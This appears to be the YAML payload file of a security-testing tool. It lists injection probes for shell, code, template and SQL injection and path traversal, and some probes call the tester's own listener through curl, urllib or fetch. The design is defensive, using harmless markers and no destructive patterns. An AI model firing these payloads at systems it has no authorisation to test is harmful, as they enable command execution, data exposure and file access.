# What drills put in an argument, by the weakness that it would prove.
#
# <benign>     the value with which the argument worked
# <a>, <b>     two random fragments; the proof is the two joined
# <gap>        a third, which stands between them, so that a tool which strips punctuation does not join them
# <text>       an expression of Python, JavaScript or Jinja that joins them; <sql> is one of SQL
# <listener>   our own listener's address, up to the token; <curl> calls it from a shell
# <canary>     the absolute path of a file that we made
#
# Any of these may land in a shell, a query or a path that it was not meant for. So none has a glob, a `~`, a
# redirection outside brackets, a bare `/` or `.`, or a condition that holds for every row.
#
# Where each attack costs a request, `first` are always sent, `then` unless the argument turned all of those away,
# and `more` while requests are left, or where something hints at the weakness. A batch holds them all.
shell-injection:
  first:
    # This runs with or without quotes around it.
    - "<benign>$(<curl>); echo <a>$(echo <b>) #'$(<curl>); echo <a>$(echo <b>) #"
  then:
    - <benign>$(<curl>); echo <a>$(echo <b>)
  more:
    - <benign>'$(<curl>); echo <a>$(echo <b>)'
    - <benign>;echo <a>$(echo <b>)
    - echo <a>$(echo <b>)
    - <benign>`<curl>` | echo <a>`echo <b>`
    - "<benign>\nprintf <a>\nprintf <b>"
    - printf %s%.0s%s <a> <gap> <b>
code-injection:
  first:
    - (lambda:<text>)()
  then:
    - print(<text>)
  more:
    - (lambda:int(<text>))()
    - <benign>'+(lambda:<text>)()+'
    - __import__('urllib.request').request.urlopen('<listener>'+<text>,timeout=3).read()
    - (function(){return <text>})()
    - console.log(<text>)
    - fetch('<listener>'+<text>).catch(String)
template-injection:
  first:
    # A sandboxed template joins strings too, and refuses this.
    - "{{''.__class__(<text>)}}"
  more:
    - ${<text>}
    - '{{range.constructor("return(<text>)")()}}'
sql-injection:
  first:
    - SELECT <sql>
  then:
    # These fail, and the error quotes the marker, whatever the columns and brackets around them.
    - <benign>'||json_extract('{}',<sql>)||'
    - "<benign>' UNION SELECT <sql> -- "
  more:
    - <benign>'||CAST(<sql> AS int)||'
    - <sql>
    - VALUES(<sql>)
    - "<benign>' UNION SELECT <columns> -- "
    - "<benign>\" UNION SELECT <columns> -- "
    - "9000004821 UNION SELECT <columns> -- "
file-escape:
  first:
    - <canary>.txt
    - ../../../../../../../../../../../..<canary>.txt
  more:
    - <canary>
    - ../../../../../../../../../../../..<canary>
    - ....//....//....//....//....//....//....//....//....//....<canary>.txt
any-url:
  first:
    - <listener><a><b>
